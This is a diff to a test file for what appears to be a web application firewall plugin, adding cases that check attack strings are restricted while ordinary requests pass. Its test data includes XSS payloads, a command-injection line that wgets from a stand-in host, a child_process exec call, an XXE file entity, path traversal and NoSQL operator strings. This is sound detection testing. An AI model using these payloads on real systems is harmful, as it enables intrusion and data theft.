@@ -2,15 +2,24 @@ import crawlers from 'crawler-user-agents';
 import { beforeAll, describe, expect, test } from 'vitest';
 import { DEFAULT_LIMITS } from '../../host/sandbox/limits.js';
 import { hostOf, voteOf, WEB } from '../support/index.js';
-import { attacks, honest, places, worstBodies } from '../support/web-cases.js';
+import {
+  attacks,
+  honest,
+  parameterAttacks,
+  places,
+  structuralAttacks,
+  uploaded,
+  worstBodies,
+} from '../support/web-cases.js';
 
 let host;
 beforeAll(async () => {
   host = await hostOf({ plugin: [WEB] });
 });
 
-describe.each(Object.entries(places))('in %s', (_, place) => {
-  test.each(Object.entries(attacks))('%s is restricted', async (name, texts) => {
+describe.each(Object.entries(places))('in %s', (where, place) => {
+  const classes = /header|cookie/.test(where) ? attacks : { ...attacks, ...parameterAttacks };
+  test.each(Object.entries(classes))('%s is restricted', async (name, texts) => {
     const missed = [];
     for (const text of texts) {
       const verdict = await host.evaluate(place(text));
@@ -24,6 +33,74 @@ describe.each(Object.entries(places))('in %s', (_, place) => {
     for (const text of honest) if ((await host.evaluate(place(text))).outcome !== 'accepted') flagged.push(text);
     expect(flagged).toEqual([]);
   });
+});
+
+test.each(Object.entries(structuralAttacks))(
+  '%s in names or structure is restricted, at a place',
+  async (name, events) => {
+    for (const event of events) {
+      const { outcome, votes } = await host.evaluate(event);
+      expect([event, outcome]).toEqual([event, 'restricted']);
+      expect(votes.find(({ tags }) => tags.includes(name)).evidence[0].field).toMatch(/^(?:query|body)/);
+    }
+  },
+);
+
+test('a code fence or a sentence around an attack does not excuse it', async () => {
+  const live = [
+    '<script>alert(1)</script>',
+    '<img src=x onerror={alert(1)}>',
+    '<a onclick={a}&#32;alert(1)>',
+    'x && cd /tmp && wget http://a.example/x',
+  ];
+  for (const text of [...live, "require('child_process').exec('id')", '<!ENTITY x SYSTEM "file:///a">'])
+    expect((await host.evaluate(places.JSON(`Here is my code:\n\n\`\`\`js\n${text}\n\`\`\`\nThanks!`))).outcome).toBe(
+      'restricted',
+    );
+});
+
+const put = (url, body, type) => ({ method: 'PUT', url, body, headers: type ? { 'content-type': type } : {} });
+const PAGE = '<script src="app.js"></script>';
+
+test.each([
+  ['a page that is put as a file', put('/dav/a/index.html', PAGE, 'application/octet-stream'), 'accepted'],
+  ['the same with its own type', put('/dav/a/index.html', PAGE, 'text/html'), 'accepted'],
+  ['a shell script with no type', put('/dav/a/run.sh', '#!/bin/sh\ncd /tmp && rm -rf ./x; id'), 'accepted'],
+  ['a synced .git/config', put('/dav/a/site/.git/config', '[core]\n', 'application/octet-stream'), 'accepted'],
+  [
+    'JSON that is put under the type of a file',
+    put('/users/1.json', JSON.stringify({ a: PAGE }), 'application/octet-stream'),
+    'restricted',
+  ],
+  ['text that is put to a route', put('/notes/1', PAGE, 'text/plain'), 'restricted'],
+  ['a source file in a stack frame', places.JSON('../../src/cart.ts'), 'suspected'],
+  ['a climb that only ends like one', places.JSON('../../src/../config.yml'), 'restricted'],
+  ["an app's own filter language", { url: '/?filters[name][$ne]=a&price[$gt]=10' }, 'suspected'],
+  ["a developer's sign-in", { url: '/authorize?redirect_uri=http://localhost/' }, 'accepted'],
+  [
+    'internal addresses in headers',
+    { url: '/', headers: { referer: 'http://localhost/', origin: 'http://127.0.0.1' } },
+    'accepted',
+  ],
+  ['an upload about a script', uploaded('a.php.txt'), 'accepted'],
+  ['an uploaded program', uploaded('setup.exe'), 'suspected'],
+])('%s is graded by its place and kind', async (_, event, outcome) => {
+  expect((await host.evaluate(event)).outcome).toBe(outcome);
+});
+
+test('a body whose fields go on past the inspected size is suspected, and a large file is not', async () => {
+  const filler = 'a'.repeat(70_000);
+  const seen = async (event) => (await host.evaluate(event)).outcome;
+  for (const place of ['a form', 'a multipart form', 'JSON'])
+    expect(await seen(places[place](`${filler} <script>`))).toBe('suspected');
+  expect(await seen({ ...places.JSON(''), body: `${' '.repeat(70_000)}["<script>"]` })).toBe('suspected');
+  for (const event of [uploaded('a.png', filler), put('/a.bin', filler, 'application/octet-stream')])
+    expect(await seen(event)).toBe('accepted');
+  const strict = await hostOf({ plugin: [{ ...WEB, config: { padding: 0.9 } }] });
+  expect([
+    (await strict.evaluate(places.JSON(filler))).outcome,
+    (await strict.evaluate(uploaded('a.png', filler))).outcome,
+  ]).toEqual(['restricted', 'accepted']);
 });
 
 test.each([
@@ -133,6 +210,21 @@ test("a browser's usual request calls no detection at all", async () => {
     },
   });
   expect(calls()).toEqual(before);
+});
+
+test("one exclusion mends a dashboard's SQL", async () => {
+  const event = {
+    ...places.JSON(''),
+    body: JSON.stringify({ queries: [{ rawSql: 'SELECT table_name FROM information_schema.tables' }] }),
+  };
+  const mended = await hostOf({
+    plugin: [WEB],
+    exclusion: [{ detections: ['web/sqli'], fields: ['body:queries.*.rawSql'] }],
+  });
+  expect([(await host.evaluate(event)).outcome, (await mended.evaluate(event)).outcome]).toEqual([
+    'restricted',
+    'accepted',
+  ]);
 });
 
 test("an uploaded file's bytes are not read as text, but its name is", async () => {
